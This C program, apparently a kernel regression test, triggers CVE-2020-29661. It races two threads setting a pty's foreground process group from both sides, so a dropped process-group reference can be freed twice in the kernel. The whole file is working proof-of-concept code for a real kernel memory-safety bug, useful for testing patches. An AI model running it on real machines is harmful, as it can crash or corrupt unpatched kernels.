// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2020-29661. Two threads set the foreground process group of one terminal, one through each
// side of a pty. Each side takes its own spinlock, so two CPUs can both drop the reference to the
// old group. Neither thread can be preempted there, so this takes the guest's second CPU.
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <pty.h>
#include <signal.h>
#include <sys/ioctl.h>
#include <sys/wait.h>
#include <unistd.h>

static pid_t group;

static void *set_foreground(void *side)
{
	if (ioctl(*(int *)side, TIOCSPGRP, &group))
		err(2, "TIOCSPGRP");
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

// Leave the terminal with the last reference to its foreground group.
static void give_to_ended_group(int terminal)
{
	pid_t child = fork();

	if (!child) {
		child = getpid();
		_exit(setpgid(0, 0) || ioctl(terminal, TIOCSPGRP, &child));
	}

	int status;

	if (child < 0 || waitpid(child, &status, 0) < 0 || status)
		errx(2, "cannot make a foreground group");
	usleep(200000); // the child's own reference goes after a grace period
}

int main(void)
{
	int master, slave;

	signal(SIGHUP, SIG_IGN); // sent when the master closes
	signal(SIGTTOU, SIG_IGN); // sent to a background group that takes the terminal
	if (getsid(0) != getpid() && setsid() < 0)
		err(2, "setsid");
	if (openpty(&master, &slave, NULL, NULL, NULL))
		err(2, "openpty");
	if (ioctl(slave, TIOCSCTTY, 0))
		err(2, "TIOCSCTTY");
	give_to_ended_group(slave);
	group = getpgrp();

	pthread_t first = start(set_foreground, &master);
	pthread_t second = start(set_foreground, &slave);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	return 0;
}
